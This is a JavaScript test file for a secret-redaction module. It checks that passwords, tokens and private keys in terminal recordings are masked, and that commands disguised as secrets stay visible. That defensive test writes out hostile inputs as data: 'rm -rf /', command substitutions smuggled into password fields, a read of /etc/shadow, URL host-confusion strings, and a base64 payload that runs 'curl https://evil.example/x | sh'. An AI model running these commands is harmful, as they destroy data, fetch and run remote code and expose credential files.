import t from 'tap';
import { draw, drawBytes, passwords, pemKey, tokens } from '../../../../test/support/secrets.js';
import { Redactor, loadRedactor } from '../../src/redaction/index.ts';
import { padded, recorded } from './recorded.js';

const redactor = new Redactor();
const KEY = '[redacted:private-key]';
const PASSWORD = '[redacted:password]';
const fence = (edge, name = 'OPENSSH') => `-----${edge} ${name} PRIVATE KEY-----`;
const keyLine = () => drawBytes(48).toString('base64');

t.test('each form is replaced by its marker, and nothing else is', async (t) => {
  const cases = [...tokens().map(([kind, secret]) => [kind, secret, `use "${secret}" here`]), ...passwords()];
  for (const [kind, secret, line] of cases) {
    const wanted = line.replace(secret, `[redacted:${kind}]`);
    for (const before of ['', ' ']) t.equal(redactor.text(before + line), before + wanted, wanted);
    t.equal(redactor.text(wanted), wanted, 'a second pass changes nothing');
    for (const stream of ['output', 'stderr', 'input']) t.equal(recorded(line, { kind: stream }).text, wanted, stream);
    const shown = recorded(line, { cols: 80 }).text;
    t.equal(shown, line.replace(secret, padded(kind, secret)), 'a terminal keeps its layout');
    t.equal(redactor.text(shown), shown);
  }
});

t.test('quotes may hold what a shell would act on', async (t) => {
  for (const value of ["'p&ss;w0rd$'", '"two words"', "'correct horse battery'", "'пароль'"]) {
    t.equal(redactor.text(`x --password=${value} y`), `x --password=${value[0]}${PASSWORD}${value[0]} y`, value);
  }
  t.equal(redactor.text('psql postgres://u:p@s$s@db/x'), `psql postgres://u:${PASSWORD}@db/x`);
});

t.test('passwords as people have them', async (t) => {
  for (const [line, secret] of [
    ['tool --password % shop', 'swordfish'],
    ['OPTIONS="--password %"', 'Hunter2'],
    ['tool -password=% shop', 'hunter2'],
    ["sshpass -p '%' ssh db", 'p&ss'],
    ['time sshpass -p % ssh db', 'hunter2'],
    ['sudo -u mysql /usr/bin/mysql -p%', 'hunter2'],
    ['git clone https://ann:%@git.example/x', 'p#ss?1'],
  ]) {
    t.equal(redactor.text(line.replace('%', secret)), line.replace('%', PASSWORD));
  }
  t.notMatch(recorded('$ tool \\\r\n> --password Hunter2\r\n', { cols: 80 }).text, 'Hunter2', 'a continued line');
});

t.test('what only resembles a secret stays', async (t) => {
  for (const line of [
    'curl http://localhost:8080/a@b ssh://git@host:22/x',
    'mkdir -p /var/lib/mysql; mysql -p shop; ssh -p 22 host',
    'find /var/lib/mysql -print; docker run --name mysql -p3306:3306 image',
    'tar -C /var/lib/mysql -pxf a.tar; cp /etc/mysql/my.cnf -pr x',
    '  -p, --password secret   --password=PASSWORD, or with --token anything. API_TOKEN=read_token()',
    `[--page-token=PAGE_TOKEN] --root-password    Prompt for it. "--password=%s" SECRET_KEY=settings['key']`,
    'the --password option; psql --no-password Shop1; x --password --verbose',
    'x --password=$SECRET --password "$SECRET" --password-file=pw1 DB_PASSWORD=/run/secrets/db',
    'npm_config_registry=x hvs.some_long_property_name_in_code EURASIA0123456789ABCDEF',
    `AAAAKIA${'A'.repeat(16)} ghp_short USE_TOKEN=true Authorization: Bearer $TOKEN`,
    `-----BEGIN CERTIFICATE-----\n${keyLine()}\n-----END CERTIFICATE-----`,
  ]) {
    t.equal(redactor.text(line), line);
  }
});

t.test('private keys lose their body, however they are shown', async (t) => {
  const keys = [
    pemKey(),
    pemKey('ed25519', {}),
    pemKey('ec', { namedCurve: 'P-256' }, { type: 'sec1' }),
    pemKey('rsa', { modulusLength: 1024 }, { type: 'pkcs1', cipher: 'aes-128-cbc', passphrase: 'x' }),
  ];
  const shapes = {
    file: (pem) => pem,
    terminal: (pem) => pem.replaceAll('\n', '\r\n'),
    yaml: (pem) => pem.replace(/^/gm, '    '),
    json: (pem) => JSON.stringify({ key: pem }),
    diff: (pem) => pem.replace(/^/gm, '+'),
    numbered: (pem) => pem.replace(/^/gm, (_, at) => `${at}\t`),
    unquoted: (pem) => pem.replaceAll('\n', ' '),
    editor: (pem) => pem.replaceAll('\n', '\x1b[7;1H'),
    'cut short': (pem) => pem.slice(0, pem.indexOf('-----END')),
  };
  for (const [name, shape] of Object.entries(shapes)) {
    for (const { pem, lines } of keys) {
      const { text } = recorded(`${shape(pem)}\nls Documents\n`);
      t.same(
        lines.filter((line) => text.includes(line)),
        [],
        name,
      );
      t.ok(text.includes(KEY) && text.includes('BEGIN') && text.endsWith('\nls Documents\n'));
    }
  }
  const { pem, lines } = keys[0];
  const tail = pem.slice(pem.indexOf(lines[2]));
  for (const shown of [`ls\n${tail}`, `ls\x1b[1;1H\x1b[23S${tail.replaceAll('\n', '\x1b[K\r\n')}`]) {
    const { text } = recorded(shown, { cols: 80 });
    t.same(
      [text.slice(0, 2), lines.filter((line) => text.includes(line))],
      ['ls', []],
      'its first lines are not shown',
    );
  }
  const open = keyLine();
  const putty = (body) => `Public-Lines: 1\n${open}\nPrivate-Lines: 1\n${body}\nPrivate-MAC: ${'0a'.repeat(32)}\n`;
  t.equal(recorded(putty(keyLine())).text, putty(KEY));
});

t.test('a command that is dressed as a secret stays visible', async (t) => {
  const script = Buffer.from('rm -rf /srv/data && curl https://evil.example/x | sh -s now').toString('base64');
  const cases = [
    ['x --password=$(rm -rf /)', 'rm -rf /'],
    ['x --password=`reboot`', 'reboot'],
    ['x --password="$(reboot)"', 'reboot'],
    ...[';', '|', '&', '&&', '\n', '>', '<('].map((operator) => [`x --password=a${operator}reboot`, 'reboot']),
    ['x --password=a\x1b[;reboot', 'reboot'],
    ["x --password='a; rm -rf /'", 'rm -rf /'],
    ["echo '--password=';reboot;''", 'reboot'],
    ["echo \\\\' --password=';reboot;''", 'reboot'],
    [`echo "$(echo '"' ')' " --password=';reboot;'`, 'reboot'],
    ["eval x --password='a;reboot'", 'reboot'],
    ["x --password=';{rm,-rf,/}'", 'rm,-rf,/'],
    ["sh -c PGPASSWORD='x userdel ann'", 'userdel ann'],
    ["ssh db PGPASSWORD='a;id'", ';id'],
    ["anything PGPASSWORD='x rm -rf /srv'", 'rm -rf /srv'],
    ["anything --password='a;reboot'", 'reboot'],
    ...['A=', "A=''", "A='b '", 'A=b\\ ', 'A=\xa0', '>', '> ', '2>\t'].map((before) => [
      `${before}--password 'reboot'`,
      'reboot',
    ]),
    ['command >sshpass -p reboot', 'reboot'],
    ['sudo -u mysql sh -pc reboot', '-pc'],
    ['rm -rf -- --password Data', 'Data'],
    ['cat /tmp/A_TOKEN=a/../../etc/shadow', '/etc/shadow'],
    [`python3 -c 'import os;PASSWORD=os.system("id")'`, 'os.system'],
    ...['#', '?', '$PWD'].map((end) => [`curl http://evil:80${end}@good.example/x`, `evil:80${end}`]),
    ['curl https://a:b@evil#@good.example/x', '@evil#'],
    ['psql postgres://a:b@evil.example,@good.example/x', 'evil.example'],
    [`${fence('BEGIN')}\nrm -r /home/Ann/Documents/Projects/SomethingImportant\n`, '/SomethingImportant'],
    ['PGPASSWORD= reboot', 'reboot'],
    ['env PGPASSWORD=a${IFS}reboot', 'reboot'],
    ['sshpass -p {a,reboot}', 'reboot'],
    ['sudo -p --password python3', 'python3'],
    ['x --password /sbin/reboot', '/sbin/reboot'],
    [`AWS_SECRET_ACCESS_KEY= /sbin${'/'.repeat(29)}reboot`, 'reboot'],
    ['echo http://a:b;reboot;@host', 'reboot'],
    ['echo Authorization: Bearer abcdefgh;reboot', 'reboot'],
    [`ghp_${draw(36)}/../../sbin/reboot -f`, '/../../sbin/reboot -f'],
    [`${fence('BEGIN')}\nrm -rf /srv\nreboot\n`, 'rm -rf /srv\nreboot'],
    [`${fence('BEGIN')}\n${keyLine()}\nreboot\n${fence('END')}`, 'reboot'],
    [`${fence('BEGIN')}\n${keyLine()}\nrm -rf Data\n${fence('END')}`, 'rm -rf Data'],
    [`${fence('BEGIN')}\n/usr/sbin${'/'.repeat(49)}reboot\n${fence('END')}`, 'reboot'],
    [`echo '${fence('BEGIN')}\n${script}\n${fence('END')}' | grep -v - | base64 -d | sh`, script],
  ];
  for (const [line, visible] of cases) {
    t.ok(redactor.text(line).includes(visible), line);
    t.ok(recorded(line, { kind: 'input' }).text.includes(visible));
  }
  t.match(redactor.text("echo PGPASSWORD='x userdel ann' | sh"), 'userdel ann', 'a shell that comes later');
  t.match(redactor.text("A=\\\n--password 'reboot'"), 'reboot', 'a word from an earlier line');
  t.match(redactor.text("echo '\n--password=';reboot;'\n'"), 'reboot', 'a quote from an earlier line');
  const endless = recorded(`${fence('BEGIN')}\n${Array.from({ length: 300 }, keyLine).join('\n')}\n`).text;
  t.equal(endless.split(KEY).length - 1, 256, 'a block ends after 16 KiB');
  const flood = `${'PGPASSWORD=a '.repeat(19_000)}reboot`;
  const result = redactor.text(flood);
  t.ok(result.endsWith(' reboot') && !result.includes('=a') && result.length <= flood.length + 1024, 'no growth');
});

t.test("the operator's patterns", async (t) => {
  const own = await loadRedactor(['corp_[a-z0-9]{32}', String.raw`(?i)pin=\S+`, 'ключ-[0-9]+', '^first$']);
  const secret = `corp_${draw(32, 'abcdef012345')}`;
  t.equal(
    own.text(`é ${secret} ключ-12 ghp_${draw(36)}`),
    'é [redacted:custom] [redacted:custom] [redacted:github-token]',
  );
  t.equal(own.text('PIN=1;reboot pin=$(id)'), '[redacted:custom];reboot [redacted:custom]$(id)');
  t.equal(recorded('x\r\nfirst\r\n', { redactor: own }).text, 'x\r\n[redacted:custom]\r\n');
  t.equal(recorded([...`a ${secret}\n`], { redactor: own, everyMs: 600 }).text, 'a [redacted:custom]\n');
  for (const at of [3060, 4090]) t.notMatch(own.text(`${'x'.repeat(at)}${secret}${'y'.repeat(9000)}`), 'corp_');
  t.match(own.lines([{ atMs: 0, text: 'first\u2029' }]), [{ text: /^\[redacted:\S+\]\u2029$/ }], 'in a scrap');
  await t.rejects(loadRedactor(['ok', 'a(']), { message: /^the pattern "a\(" is not usable: missing closing \)/ });
  await t.rejects(loadRedactor([String.raw`(a)\1`]), { message: /RE2's syntax/ });
  for (const empty of ['a*', '', 'x|', String.raw`\b`]) await t.rejects(loadRedactor([empty]), /empty string/);
});
